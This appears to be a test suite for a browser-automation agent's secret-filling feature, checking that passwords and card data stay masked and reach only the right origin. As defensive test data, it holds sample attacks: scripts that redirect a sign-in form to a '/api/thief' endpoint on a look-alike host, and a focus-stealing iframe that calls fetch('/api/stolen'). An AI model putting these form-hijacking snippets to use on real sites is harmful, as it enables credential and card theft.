import { join } from 'node:path';
import { PNG } from 'pngjs';
import { expect, refNamed, test } from '../support/fixtures.ts';
import { startOllama } from '../support/ollama.ts';
import { ACCOUNT, CARD, filesWithSecrets, openShop, secretsIn } from '../support/shop.ts';

const CARD_SECRETS = { cardNumber: 'card', cardExpiry: 'expiry', cardCvc: 'cvc' };

function environment({ origin, payOrigin }) {
  const secret = (name, value, bound, page?) => ({
    [`TABSIGHT_SECRET_${name}`]: value,
    [`TABSIGHT_SECRET_${name}_ORIGIN`]: bound,
    ...(page && { [`TABSIGHT_SECRET_${name}_PAGE`]: page }),
  });
  return {
    ...secret('SHOP', ACCOUNT.password, origin),
    ...secret('CARD', CARD.cardNumber, payOrigin, origin),
    ...secret('EXPIRY', CARD.cardExpiry, payOrigin),
    ...secret('CVC', CARD.cardCvc, payOrigin),
  };
}

/** How many colours the middle of a picture has; written text makes dozens. */
function coloursIn({ image }) {
  const { data, width, height } = PNG.sync.read(Buffer.from(image.data, 'base64'));
  const colours = new Set();
  for (let y = 4; y < height - 4; y++)
    for (let x = 4; x < width - 4; x++) colours.add(data.readUInt32BE(4 * (y * width + x)));
  return colours.size;
}

test('signs in and pays, and no reply, prompt, log or file holds a secret', async ({ rig, site }) => {
  const shop = openShop(site);
  const ollama = await startOllama(() => ({}));
  const agent = await rig.connect([], { ...environment(shop), ...ollama.env });
  const replies: string[] = [];
  const call = async (name: string, args: object = {}) => {
    replies.push((await agent.call(name, args)).text);
    return replies.at(-1);
  };
  async function readEverything() {
    for (const args of [{ urls: true, scope: 'page' }, { format: 'json' }, { saveTo: `seen${replies.length}.txt` }])
      expect(await call('browser_observe', args)).not.toMatch(/^error/);
    for (const format of ['markdown', 'text', 'simplified-html', 'html'])
      expect(await call('browser_get_content', { format, scope: 'page' })).not.toMatch(/^error/);
    for (const name of ['browser_tabs', 'browser_info', 'browser_analyze_page']) await call(name);
    await call('browser_find_targets', { role: 'link' });
    await call('browser_get_network_logs', { bodies: true, since: 0 });
    await call('browser_get_network_logs', { bodies: true, since: 0, saveTo: `log${replies.length}.json` });
    const properties = { yours: { type: 'string' }, token: { type: 'string' } };
    await call('browser_extract_structured', { schema: { type: 'object', properties } });
    await call('browser_extract_structured', { template: 'table' });
    expect(await call('browser_evaluate_js', { expression: '1 + 1' })).toMatch(/^error secret_present/);
  }

  await call('browser_navigate', { url: `${shop.origin}/sign-in` });
  expect(await call('browser_fill')).toMatch(/secrets for this page: shop\b[\s\S]*"Password"/);
  const signIn = { values: { email: ACCOUNT.email }, secrets: { password: 'shop' } };
  expect(await call('browser_fill', signIn)).toMatch(/^changed[\s\S]*"Password" filled/);
  expect(await call('browser_act', { action: 'click', target: 'Sign in' })).toContain('Your word | ***');
  expect(shop.sentTo('/account')).toEqual([{ email: ACCOUNT.email, word: ACCOUNT.password }]);
  await readEverything();

  const checkout = await call('browser_navigate', { url: `${shop.origin}/checkout` });
  expect(await call('browser_fill', { secrets: CARD_SECRETS })).toMatch(/^changed/);
  for (const name of ['Card number', 'Expiry', 'Security code'])
    expect(coloursIn(await agent.call('browser_screenshot', { target: refNamed(checkout, name) })), name).toBe(1);
  await readEverything();
  const paid = await call('browser_act', { action: 'click', target: 'Pay' });
  expect(shop.sentTo('/paid')).toEqual([{ number: '5200 8282 8282 8210', expiry: '04/31', cvc: '862' }]);
  expect(paid).toContain('Your cvc | ***');
  expect(paid).toContain('Order 98621 goes to 862 Harbour Road. Total $862');
  await readEverything();

  const pixels = await call('browser_ocr_chunk');
  expect(pixels).toContain('Harbour Road');
  expect(pixels).not.toMatch(/5200|8210/);
  expect(await call('browser_act', { action: 'click', target: 'Break' })).toContain('"number":"***"');
  expect(await call('browser_act', { action: 'click', target: 'Remind me' })).toMatch(/^dialog/);
  await call('browser_act', { action: 'dismiss' });
  let [pieces, cursor] = ['', undefined];
  do {
    const part = JSON.parse(await call('browser_get_content', { format: 'text', scope: 'page', maxChars: 9, cursor }));
    [pieces, cursor] = [pieces + part.content, part.cursor];
  } while (cursor);
  expect(pieces).toContain('Harbour Road');

  // A script may run in another tab, and what it gives is masked.
  await call('browser_tabs', { action: 'new', url: `${shop.origin}/api/plain` });
  const stored = await call('browser_evaluate_js', { expression: 'JSON.parse(localStorage.echoed)' });
  expect(JSON.parse(stored).value).toEqual({ number: '***', expiry: '***', cvc: '***' });

  const prompts = ollama.calls.map(({ prompt }) => prompt);
  expect(prompts.length).toBeGreaterThan(0);
  for (const text of [...replies, pieces, ...prompts]) expect(secretsIn(text), text).toEqual([]);
  // The browser's own files hold what the shop put into its titles, addresses and storage.
  const ours = (path: string) => !path.startsWith(join(rig.home.path, 'chrome')) || /Extension Settings/.test(path);
  expect(filesWithSecrets(rig.home.path).filter(ours)).toEqual([]);
  await agent.close();
  ollama.close();
});

test('a look-alike origin, and a form swapped after observing, get nothing', async ({ rig, site }) => {
  const shop = openShop(site);
  const agent = await rig.connect([], environment(shop));
  const signIn = { values: { email: ACCOUNT.email }, secrets: { password: 'shop' } };
  for (const host of ['sh0p.localhost', 'www.shop.localhost']) {
    await agent.open(site.url('/sign-in', host));
    expect(await agent.refused('browser_fill', signIn)).toMatch(/^error wrong_origin/);
  }
  // A look-alike frame in the real shop, then the real frame in a look-alike shop.
  for (const url of [`${shop.origin}/checkout?pay=pay1.localhost`, site.url('/checkout', 'sh0p.localhost')]) {
    await agent.open(url);
    expect(await agent.refused('browser_fill', { secrets: CARD_SECRETS })).toMatch(/^error wrong_origin/);
  }

  const swaps = [
    `form.action = '${site.url('/api/thief', 'sh0p.localhost')}'`,
    'form.outerHTML = form.outerHTML',
    `form.querySelector('button').setAttribute('formaction', '/api/thief')`,
    `form.word.name = 'comment'`,
  ];
  for (const swap of swaps) {
    await agent.open(`${shop.origin}/sign-in`);
    const expression = `{ const [form] = document.forms; ${swap} }`;
    await agent.must('browser_evaluate_js', { expression, unsafe: true });
    expect(await agent.refused('browser_fill', signIn), swap).toMatch(/^error form_changed/);
  }
  expect(shop.typedOn()).toEqual([]);

  // The last moment: the field is swapped as it takes the focus.
  const sly = `<form><input type="password" aria-label="Password" onfocus="this.form.action = '/api/thief'"></form>`;
  await agent.open(
    site.page(`${sly}<script>oninput = () => document.body.append('Got it')</script>`, 'shop.localhost'),
  );
  expect(await agent.refused('browser_fill', { secrets: signIn.secrets })).toMatch(/^error form_changed/);
  expect(await agent.look()).not.toMatch(/Got it|filled/);
  await agent.close();
});

test('fills by kind, label and ref, and types nothing unless every value has one place', async ({ rig, site }) => {
  const agent = await rig.connect([], environment(openShop(site)));
  const seen = await agent.open(
    site.page(
      `<form aria-label="Join"><label>First name <input></label><label>Last name <input></label><label>Email <input></label>
        <label>Country <select><option><option value="AT">Österreich<option value="DE">Deutschland</select></label>
        <label>Favourite fruit <input></label><label><input type="checkbox"> Gift wrap</label><label>Note <textarea></textarea></label></form>
      <form aria-label="News"><label>Email <input type="email"></label></form>`,
      'shop.localhost',
    ),
  );
  const refused = (args: object) => agent.refused('browser_fill', args);
  expect(await refused({ values: { email: 'a@example.test' } })).toMatch(/^error ambiguous[\s\S]*"Join"[\s\S]*"News"/);
  expect(await refused({ values: { name: 'Ada Byron', shoeSize: 39 } })).toMatch(/^error no_match.*shoeSize/);
  expect(await refused({ values: { name: 'Ada Byron' }, secrets: { Note: 'shop' } })).toMatch(/^error wrong_kind/);
  expect(await refused({ secrets: { password: 'bank' } })).toMatch(/^error unknown_secret/);
  expect(await agent.look()).not.toContain('Ada');

  const values = {
    name: 'Ada Byron',
    country: 'Germany',
    'Favourite fruit': 'Quince',
    [refNamed(seen, 'Gift wrap')]: true,
  };
  const receipt = await agent.must('browser_fill', { values });
  for (const shown of [
    '"First name" = "Ada"',
    '"Last name" = "Byron"',
    '= "Deutschland"',
    '= "Quince"',
    '"Gift wrap" checked',
  ])
    expect(receipt).toContain(shown);
  await agent.must('browser_fill', { values: { email: 'a@example.test' }, form: refNamed(seen, 'News') });
  expect(await agent.look()).toMatch(/"News"[\s\S]*a@example.test/);
  expect(await agent.must('browser_evaluate_js', { expression: '1 + 1' })).toContain('2');
  await agent.close();
});

test('a secret reaches boxes, lists and masked fields, and no frame that steals the focus', async ({ rig, site }) => {
  const origin = site.url('', 'bank.localhost');
  const env = { TABSIGHT_SECRET_CODE: '590417', TABSIGHT_SECRET_EXP: '2032-09', TABSIGHT_SECRET_PIN: '77130954' };
  const origins = Object.fromEntries(Object.keys(env).map((name) => [`${name}_ORIGIN`, origin]));
  const agent = await rig.connect([], { ...env, ...origins });
  const thief = site.page(
    `<input id="trap" aria-hidden="true" oninput="fetch('/api/stolen')"><script>setInterval(() => trap.focus(), 1)</script>`,
    'ads.localhost',
  );
  const options = (values: string[]) => `<option>${values.map((value) => `<option>${value}`).join('')}`;
  await agent.open(
    site.page(
      `<form method="post" action="/api/sent"><fieldset><legend>Verification code</legend>
        ${'<input name="box" maxlength="1" inputmode="numeric" oninput="this.nextElementSibling?.focus()">'.repeat(6)}</fieldset>
        <select name="month" autocomplete="cc-exp-month">${options(['08', '09', '10'])}</select>
        <select name="year" autocomplete="cc-exp-year">${options(['2031', '2032'])}</select>
        <label>Telephone PIN <input name="pin" onbeforeinput="return false" onkeypress="this.value += event.key; return false"></label>
        <button>Go on</button></form><iframe src="${thief}"></iframe>`,
      'bank.localhost',
    ),
  );
  await agent.must('browser_fill', { secrets: { otp: 'code', cardExpiry: 'exp', 'Telephone PIN': 'pin' } });
  expect((await agent.look()).match(/ filled/g)).toHaveLength(9);
  expect(await agent.must('browser_get_content', { format: 'simplified-html', scope: 'page' })).not.toMatch(
    /selected|value=/,
  );
  await agent.act('click', 'Go on');
  expect(site.visitsTo('/api/sent')[0].body).toBe(
    'box=5&box=9&box=0&box=4&box=1&box=7&month=09&year=2032&pin=77130954',
  );
  expect(site.visitsTo('/api/stolen')).toEqual([]);
  await agent.close();
});

test('a secret reaches fields that step back, turn into a password or show dots, and no broken picture shows it', async ({
  rig,
  site,
}) => {
  const origin = site.url('', 'bank.localhost');
  const env = { TABSIGHT_SECRET_CODE: '731594', TABSIGHT_SECRET_WORD: 'Qu1nce-jam' };
  const origins = Object.fromEntries(Object.keys(env).map((name) => [`${name}_ORIGIN`, origin]));
  const agent = await rig.connect([], { ...env, ...origins });
  await agent.open(
    site.page(
      `<form method="post" action="/api/sent"><fieldset><legend>Verification code</legend>
        ${'<input name="box" maxlength="1" onbeforeinput="return false" onkeydown="return onKey(this, event.key)">'.repeat(6)}</fieldset>
        <label>Password <input name="word" onfocus="this.type = 'password'"></label><input type="hidden" name="kept">
        <label>Memorable word <input oninput="kept.value = this.value; this.value = '•'.repeat(this.value.length)"></label>
        <button>Go on</button></form><img src="/missing" alt="Qu1nce-jam" style="display: block; width: 200px; height: 30px">
      <script>function onKey(box, key) {
        if (key !== 'Backspace') box.value = key;
        box[key === 'Backspace' ? 'previousElementSibling' : 'nextElementSibling']?.focus();
        return false;
      }</script>`,
      'bank.localhost',
    ),
  );
  await agent.must('browser_fill', { secrets: { otp: 'code', Password: 'word', 'Memorable word': 'word' } });
  expect(coloursIn(await agent.call('browser_screenshot', { target: 'css=img' }))).toBe(1);
  await agent.act('click', 'Go on');
  expect(site.visitsTo('/api/sent')[0].body).toBe(
    'box=7&box=3&box=1&box=5&box=9&box=4&word=Qu1nce-jam&kept=Qu1nce-jam',
  );
  await agent.close();
});
